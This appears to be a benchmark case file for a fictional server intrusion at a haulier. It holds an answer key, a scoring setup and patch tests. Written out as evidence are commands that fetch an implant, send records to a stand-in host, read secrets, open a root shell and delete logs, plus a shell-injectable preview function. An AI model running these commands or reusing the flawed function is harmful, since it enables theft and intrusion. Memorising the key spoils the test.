# A hunt case with a key for all 30 tasks. Everything in it is invented. Only `format`, `id`, `kind`, `text` and one
# entry of `key` are required. Check a folder of cases with `huntproof suite lint`.
format: 1
id: freight-portal
kind: hunt
source: {name: huntproof examples, labelled_by: model}

# What the subject sees. State evidence, never the label. Give each observation a paragraph, a reference and a time.
text: |
  Kestrel Freight, a road haulier in the Netherlands, received a demand for payment on 6 March, with a sample of its
  own consignment records attached. Its customer portal is web-03, a Linux server running Waybill Portal 4.2.1 from
  an apt package. The on-call engineer first suspected the XMRig miner, but no miner was found. Observations follow
  in the order in which the teams sent them.

  EV-Q4D, 2026-03-04T23:31:09+01:00. On web-03 the process kworkerd, as user portal, started
  `sudo /usr/local/bin/label-admin --shell`. A forgotten sudoers line allows this with no password, and sudo started
  bash as root.

  EV-M2X, 2026-03-04T01:00:00Z. cron, as user backup, started `rsync -a /srv/export vault.kestrel.example:/web-03`,
  as it has every night for two years.

  EV-T8B, Tue 3 Mar 2026 at 16:12 UTC-5. A visitor at 203.0.113[.]45 uploaded a delivery note with an odd name. The
  sh that the portal opens for previews, as user portal, then started
  `curl -so /tmp/kworkerd http://get.parcel-cdn.example/k`, which wrote that file.

  EV-C7N, 2026-03-05T02:52:30Z. bash, as root, started `rm /var/log/auth.log`. The log was gone afterwards.

  EV-H5R, 2026-03-03T14:20:00+01:00. 192.0.2.10 sent 4,000 probing requests to the portal. The address and the hour
  match the quarterly scan that Kestrel orders.

  EV-A9W, 2026-03-04T22:04:51Z. kworkerd, as user portal, started `cat /opt/waybill/.env`. That file holds the
  database password in clear text.

  EV-Z3F, 2026-03-03T22:15:02+01:00. The same sh, as user portal, started `/tmp/kworkerd`, whose name imitates a kernel
  thread. It has polled 198.51.100.77 over HTTPS for instructions every 90 seconds since. The antivirus vendor
  identifies it as Mudlark.

  EV-K6P, 2026-03-04T09:40:00+01:00. The administrator i.devries ran `sudo apt upgrade` under change 5521, then
  `curl -s https://status.kestrel.example/ping`.

  EV-D1V, Thu 5 Mar 2026 at 03:47 UTC+1. bash, as root, started
  `curl -T /srv/export/consignments.csv https://drop.parcel-cdn.example/u`, which sent 310 MB.

  The developers reproduced the entry from the internet on the first try and on every later one. The upload page asks
  for no sign-in, and previews are made at once, with no member of staff involved. Whoever names the file can run
  anything as the portal's own user, and so read, rewrite or erase all of the portal's data, or stop it. The flaw by
  itself reaches nothing that the portal does not already control. They traced it to this function:

  ```js
  /**
   * Builds the line that /bin/sh runs to preview an upload: mkthumb 'NAME', with NAME in single quotes.
   * A name has letters, digits, spaces, dots, dashes and underscores, and starts with a letter or digit.
   * Returns null for any other.
   */
  function thumbnailCommand(name) {
    if (!name || name.includes(";")) return null;
    return "mkthumb '" + name + "'";
  }
  ```

# Notes for retrieval. `kind` is a shelf of mappings/workflow.yaml. Lint checks the details in backticks against the text.
library:
  - {id: TC-14, kind: tradecraft, title: Borrowed kernel name, text: "An implant runs from `/tmp` under a kernel thread's name and polls over `HTTPS` every `90 seconds`."}
  - {id: TC-27, kind: tradecraft, title: Borrowed kernel name with DNS, text: "An implant runs from `/dev/shm` under a kernel thread's name and polls through `TXT` records."}
  - {id: TC-31, kind: tradecraft, title: Upload of an archive, text: "Records are packed with `7z` and sent with `curl -T`."}
  - {id: TC-52, kind: tradecraft, title: Upload as found, text: "A `csv` export is sent unpacked with `curl -T`."}
  - {id: NET-1, kind: network, title: Tarnwick Hosting, text: "`203.0.113.0/26` is in Iceland."}
  - {id: NET-2, kind: network, title: Solvane Cloud, text: "`198.51.100.64/27` is in Canada."}
  - {id: NET-3, kind: network, title: Orrery Networks, text: "`198.51.100.0/26` is in Brazil."}
  - {id: NET-4, kind: network, title: Plumbline Audits, text: "`192.0.2.0/27` is in Belgium."}
  - {id: ORG-3, kind: organisation, title: Halyard Registrations, text: "A front company. It registered `parcel-cdn.example` and pays for its servers."}
  - {id: ORG-8, kind: organisation, title: Halcyon Domains, text: "A front company. It registered `parcel-cdn.test` and pays for its servers."}
  - {id: GRP-2, kind: group, title: Slate Heron, text: "Extorts hauliers with stolen records. Always runs its implant from `/dev/shm` and exfiltrates with `rclone`."}
  - {id: GRP-6, kind: group, title: Umber Vole, text: "Also called Tollgate Crew. Extorts hauliers with stolen records. Uses `Mudlark` and `curl -T`."}
  - {id: GRP-9, kind: group, title: Pewter Finch, text: "Uses `Mudlark` against ports, and always leaves a `crontab` entry."}
  - {id: CMP-1, kind: campaign, title: Empty Pallet, text: "Intrusions through `parcel-cdn.example`, `2025-06-01 to 2025-10-31`."}
  - {id: CMP-4, kind: campaign, title: Late Delivery, text: "Intrusions through `parcel-cdn.example`, `2026-01-15 to 2026-04-30`."}
  - {id: CMP-7, kind: campaign, title: Short Haul, text: "Intrusions through `freight-sync.example`, `2026-02-01 to 2026-03-31`."}
  - {id: PB-11, kind: playbook, title: Miner on a server, text: "For a server whose processors are being used to earn coins."}
  - {id: PB-17, kind: playbook, title: Encrypted server, text: "For a demand for payment when files can no longer be opened."}
  - {id: PB-23, kind: playbook, title: "Breached server, contained", text: "For an intruder who stayed within the service's account and took nothing."}
  - {id: PB-29, kind: playbook, title: Empty threat, text: "For a demand for payment that comes with no proof and no trace of entry."}
  - {id: PB-36, kind: playbook, title: "Breached server, data gone", text: "For an intruder who gained full control and copied records out. Rebuild, change secrets, notify."}
  - {id: PB-42, kind: playbook, title: Flooded portal, text: "For a site that is down under a mass of requests."}
  - {id: PB-48, kind: playbook, title: Misused admin account, text: "For staff who act outside an approved change."}
  - {id: PB-55, kind: playbook, title: Exposed backup, text: "For records that leaked from the backup store."}
  - {id: PB-61, kind: playbook, title: Unannounced scan, text: "For probing that led to no entry."}
  - {id: TL-12, kind: tool, title: Crateline, text: "Rolls out rpm packages to Linux servers."}
  - {id: TL-19, kind: tool, title: Deskwright, text: "Rolls out apt packages, to Linux laptops only."}
  - {id: TL-24, kind: tool, title: Stockpot, text: "Lists outdated apt packages on Linux servers. It installs nothing."}
  - {id: TL-33, kind: tool, title: Ferryman, text: "Rolls out apt packages to Linux servers."}
  - {id: TL-38, kind: tool, title: Podlift, text: "Replaces container images in a cluster."}
  - {id: TL-45, kind: tool, title: Sashcord, text: "Rolls out MSI packages to Windows servers."}
  - {id: TL-51, kind: tool, title: Cabmate, text: "Updates apps on drivers' phones."}
  - {id: TL-57, kind: tool, title: Flashgate, text: "Updates the firmware of routers."}
  - {id: TL-64, kind: tool, title: Rowshift, text: "Applies changes to database schemas."}
  - {id: ADV-103, kind: advisory, title: Preview of uploads, text: "`Waybill Portal 3.0.0 to 3.9.4`: a file's name can run commands."}
  - {id: ADV-118, kind: advisory, title: Tracking search, text: "`Waybill Portal 4.0.0 to 4.2.5`: a `search term` can alter a query."}
  - {id: ADV-126, kind: advisory, title: Preview of uploads, text: "`Waybill Mobile 4.0.0 to 4.2.3`: a file's name can run commands."}
  - {id: ADV-131, kind: advisory, title: Large uploads, text: "`Waybill Portal 4.1.0 to 4.2.2`: an `oversized image` stops previews."}
  - {id: ADV-147, kind: advisory, title: Preview of uploads, text: "`Waybill Portal 4.0.0 to 4.2.3`: a file's name can run commands."}
  - {id: ADV-152, kind: advisory, title: Preview of uploads, text: "`Waybill Portal 4.3.0 to 4.3.2`: a file's name can run commands."}
  - {id: ADV-169, kind: advisory, title: Download of notes, text: "`Waybill Portal 4.0.0 to 4.2.1`: a `download link` can reach other folders."}
  - {id: ADV-174, kind: advisory, title: Label printing, text: "`Waybill Portal 4.2.0 to 4.2.4`: a signed-in clerk's `printer name` can run commands."}
  - {id: ADV-188, kind: advisory, title: Sign-in page, text: "`Waybill Portal 4.0.0 to 4.4.0`: the `return address` can point off the site."}

# By task id, each shaped like a right answer. A task with no key is not asked.
key:
  malware: [Mudlark]
  signatures: [TC-14, TC-52]
  schedule: {hours: [2, 21, 22], weekdays: [tuesday, wednesday, thursday]}
  infrastructure: [203.0.113.45, 198.51.100.77, get.parcel-cdn.example, drop.parcel-cdn.example]
  geography: [Iceland, Canada]
  victims: {sectors: [transport], places: [Netherlands], motive: [financial]}
  affiliation: [Halyard Registrations]
  actor: [Umber Vole]
  campaign: [Late Delivery]
  files:
    - {operation: create, path: /tmp/kworkerd}
    - {operation: read, path: /opt/waybill/.env}
    - {operation: read, path: /srv/export/consignments.csv}
    - {operation: delete, path: /var/log/auth.log}
  network:
    - {purpose: download, destination: get.parcel-cdn.example}
    - {purpose: command-and-control, destination: 198.51.100.77}
    - {purpose: exfiltration, destination: drop.parcel-cdn.example}
  credentials: [{method: store-read, source: /opt/waybill/.env}]
  execution:
    - {user: portal, parent: sh, process: curl}
    - {user: portal, parent: sh, process: kworkerd}
    - {user: portal, parent: kworkerd, process: cat}
    - {user: portal, parent: kworkerd, process: sudo}
    - {user: root, parent: sudo, process: bash}
    - {user: root, parent: bash, process: curl}
    - {user: root, parent: bash, process: rm}
  commands:
    - curl -so /tmp/kworkerd http://get.parcel-cdn.example/k
    - /tmp/kworkerd
    - cat /opt/waybill/.env
    - sudo /usr/local/bin/label-admin --shell
    - curl -T /srv/export/consignments.csv https://drop.parcel-cdn.example/u
    - rm /var/log/auth.log
  escalation: [{method: sudo-or-setuid, privilege: root}]
  evasion:
    - {method: masquerade, target: /tmp/kworkerd}
    - {method: clear-logs, target: /var/log/auth.log}
  timeline: [EV-T8B, EV-Z3F, EV-A9W, EV-Q4D, EV-D1V, EV-C7N]
  ttps: [T1190, T1059.004, T1105, T1036.005, T1071.001, T1552.001, T1548.003, T1048.002, T1685.006]
  attack_vector: network
  attack_complexity: low
  privileges: none
  interaction: none
  scope: unchanged
  impact: {confidentiality: high, integrity: high, availability: high}
  severity: 9.8
  playbook: [PB-36]
  controls:
    - {action: block_address, target: 203.0.113.45}
    - {action: block_address, target: 198.51.100.77}
    - {action: block_domain, target: parcel-cdn.example}
    - {action: block_command, target: cat /opt/waybill/.env}
    - {action: block_command, target: label-admin --shell}
    - {action: block_command, target: rm /var/log/auth.log}
  patch: |
    function thumbnailCommand(name) {
      if (typeof name !== "string" || !/^[A-Za-z0-9][\w .-]*$/.test(name)) return null;
      return "mkthumb '" + name + "'";
    }
  tools: [TL-33]
  advisories: [ADV-147]

# As secret as the key.
scoring:
  # Names of one thing.
  aliases:
    - [Umber Vole, Tollgate Crew, GRP-6]
    - [Late Delivery, CMP-4]
    - [Halyard Registrations, ORG-3]
    - [/tmp/kworkerd, kworkerd]
  # Defensible but not required: these neither earn nor cost.
  tolerated:
    infrastructure: [parcel-cdn.example]
    affiliation: [Tarnwick Hosting, Solvane Cloud]
    evasion: [{method: delete-files, target: /var/log/auth.log}]
    ttps: [T1005, T1036.004, T1070.004, T1567, T1573, T1657]
  # The subject's `controls` are applied to these.
  activity:
    - {hostile: true, host: web-03, address: 203.0.113.45}
    - {hostile: true, host: web-03, account: portal, program: curl, domain: get.parcel-cdn.example, command: "curl -so /tmp/kworkerd http://get.parcel-cdn.example/k"}
    - {hostile: true, host: web-03, account: portal, program: /tmp/kworkerd, address: 198.51.100.77, command: /tmp/kworkerd}
    - {hostile: true, host: web-03, account: portal, program: cat, command: cat /opt/waybill/.env}
    - {hostile: true, host: web-03, account: portal, program: sudo, command: sudo /usr/local/bin/label-admin --shell}
    - {hostile: true, host: web-03, account: root, program: curl, domain: drop.parcel-cdn.example, command: "curl -T /srv/export/consignments.csv https://drop.parcel-cdn.example/u"}
    - {hostile: true, host: web-03, account: root, program: rm, command: rm /var/log/auth.log}
    - {hostile: false, host: web-03, account: backup, program: rsync, domain: vault.kestrel.example, command: "rsync -a /srv/export vault.kestrel.example:/web-03"}
    - {hostile: false, host: web-03, address: 192.0.2.10}
    - {hostile: false, host: web-03, account: i.devries, program: sudo, command: sudo apt upgrade}
    - {hostile: false, host: web-03, account: i.devries, program: curl, domain: status.kestrel.example, command: "curl -s https://status.kestrel.example/ping"}
    - {hostile: false, host: web-03, account: portal, program: sh, command: mkthumb 'note 17.pdf'}
  # The subject's `patch` must make every expression true. `rejects` means that the function threw or returned null.
  tests:
    function: thumbnailCommand
    works:
      - thumbnailCommand("note_17.pdf") === "mkthumb 'note_17.pdf'"
      - thumbnailCommand("2026 Delivery - final.v2.png") === "mkthumb '2026 Delivery - final.v2.png'"
    closed:
      - rejects(() => thumbnailCommand("a' marker 'b"))
      - rejects(() => thumbnailCommand("a.pdf\n'marker'"))
      - rejects(() => thumbnailCommand("--marker"))
  # The wrong finding that the `misled` strategy plants, and the wrong answers that follow from it.
  false_lead: {task: malware, finding: [XMRig], traces: [XMRig, PB-11, T1496, T1496.001]}
